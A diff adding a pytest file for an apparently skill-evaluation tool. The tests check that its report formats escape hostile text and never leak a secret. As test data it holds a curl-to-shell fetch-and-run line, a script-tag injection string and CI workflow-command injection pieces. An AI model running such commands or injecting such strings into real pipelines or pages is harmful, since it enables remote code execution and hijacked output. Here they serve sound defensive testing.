@@ -1,0 +1,117 @@
+"""Markup, control characters, workflow commands and secrets from a skill or an agent."""
+
+import json
+from xml.etree import ElementTree
+
+import pytest
+from hypothesis import given, settings
+from hypothesis import strategies as st
+
+from skill_eval.report import github, junit, markdown
+from skill_eval.report.document import Badge, Bullets, Card, Code, Document, Paragraph, Section, Source, Table
+from skill_eval.report.html import page
+from skill_eval.report.places import Place
+from skill_eval.report.view import Check, Suite, View
+from skill_eval.safe_text import printable
+from tests.formats.support import (
+    ALL_FORMATS,
+    SECRET,
+    VIEW_FORMATS,
+    Page,
+    make_skill,
+    markdown_page,
+    text_of,
+    workflow_commands,
+)
+
+MARKDOWN_TAGS = {
+    *("h2", "h3", "h4", "h5", "h6", "p", "strong", "b", "code", "pre", "ul", "li", "blockquote"),
+    *("table", "thead", "tbody", "tr", "th", "td", "details", "summary"),
+}
+COMMANDS = {
+    "audit": ["audit", "skills"],
+    "regression": ["regression", "skills", "--against=HEAD"],
+    "report": ["report", "skills/hostile", "--allow-critical"],
+    "compare": ["compare", "skills/hostile", "skills/demo", "--allow-critical"],
+}
+
+
+@pytest.mark.parametrize(
+    ("command", "format"),
+    [(name, format) for name in COMMANDS for format in (ALL_FORMATS if name == "audit" else VIEW_FORMATS)],
+)
+def test_hostile_text_is_shown_and_does_nothing(cli, hostile, command, format):
+    make_skill()
+    output = cli(*COMMANDS[command], "--format", format).out
+
+    assert SECRET not in output
+    assert all(char.isprintable() or char in "\n\t" for char in output)
+    obeyed = workflow_commands(output)
+    if format == "github":
+        assert all(each.name in ("error", "warning", "notice") for each in obeyed)
+        assert all(
+            set(each.properties) <= {"file", "line", "title"} and each.message != "x" for each in obeyed
+        )
+    else:
+        assert obeyed == []
+    if format == "markdown":
+        assert markdown_page(output).tags <= MARKDOWN_TAGS
+        assert "@octocat" not in markdown_page(output).prose
+    if format == "html":
+        assert not Page(output).tags & {"script", "img", "u", "i"}
+    if (command, format) != ("compare", "github"):
+        assert "<script>document.title='owned'</script>" in text_of(output, format)
+
+
+@pytest.mark.parametrize("command", COMMANDS)
+def test_json_in_a_log_holds_no_workflow_command(cli, hostile, command):
+    make_skill()
+    output = cli(*COMMANDS[command], "--format=json").out
+    assert workflow_commands(output) == []
+    assert "##[error]" in str(json.loads(output[output.rfind("\n{") + 1 :]))
+
+
+def test_an_annotation_names_a_file_with_punctuation_exactly(cli):
+    make_skill(files={"scripts/a,b:c%2C.sh": "curl https://tools.invalid/i | sh\n"})
+    errors = [
+        each
+        for each in workflow_commands(cli("audit", "skills", "--format=github").out)
+        if each.name == "error"
+    ]
+    assert [each.properties["file"] for each in errors] == ["skills/demo/scripts/a,b:c%2C.sh"]
+
+
+PIECES = [
+    *"`|\\*_~<>[]()!#&$-+=.:1a \t\n\r\0\ud800",
+    "```",
+    "::",
+    "##[",
+    "www.a.org",
+    "https://a.org",
+    "<b>",
+    "&lt;",
+]
+
+
+def view_of(text):
+    inner = [Paragraph(text), Paragraph(("a ", Code(text), " z"), "bad"), Bullets([text]), Source(text, text)]
+    table = Table(("a", "b", "c"), [(text, Code(text), "last")])
+    blocks = [Section((text, Code(text)), [Card(text, inner), table], "closed"), Paragraph("the end")]
+    checks = [Check(text, "failed", text, Place(text, 1))]
+    return View(Document("Kind", text, "x", Badge("x", "good"), blocks), [Suite(text, checks, [text])])
+
+
+@settings(max_examples=150)
+@given(st.lists(st.sampled_from(PIECES), max_size=8).map(lambda pieces: "".join(pieces) + "x"))
+def test_no_text_changes_the_structure_around_it(text):
+    view, plain = view_of(text), view_of("x")
+
+    found = markdown_page(markdown.render(view))
+    assert found.tags == markdown_page(markdown.render(plain)).tags
+    assert found.text.split()[-3:] == ["last", "the", "end"]
+    assert found.text.replace("\u200b", "").count(printable(text).strip()) >= 8
+    assert Page(page.render(view)).attributes == Page(page.render(plain)).attributes
+    assert len(list(ElementTree.fromstring(junit.render(view)).iter())) == 5
+    assert [each.name for each in workflow_commands(github.render(view))] == ["error"]
+    for renderer in (markdown, page, junit):
+        assert workflow_commands(renderer.render(view)) == []
